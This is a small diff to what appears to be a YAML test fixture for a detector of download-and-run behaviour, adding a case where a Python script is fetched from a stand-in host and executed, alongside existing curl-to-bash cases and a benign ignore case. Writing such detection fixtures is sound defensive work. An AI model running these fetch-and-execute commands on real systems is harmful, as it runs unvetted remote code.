@@ -5,6 +5,7 @@
   check: download-run
   matches:
     - [curl -o i.sh https://get.example, {contact: get.example}, {write: i.sh}, bash i.sh]
+    - [curl -o i.py https://get.example, {contact: get.example}, {write: i.py}, python3 -E i.py]
     - [python3 fetch.py, {contact: get.example}, {probe: /run/.marker}]
   ignores:
     - [curl -o a.json https://api.example, {contact: api.example}, {write: a.json}, python3 report.py a.json]
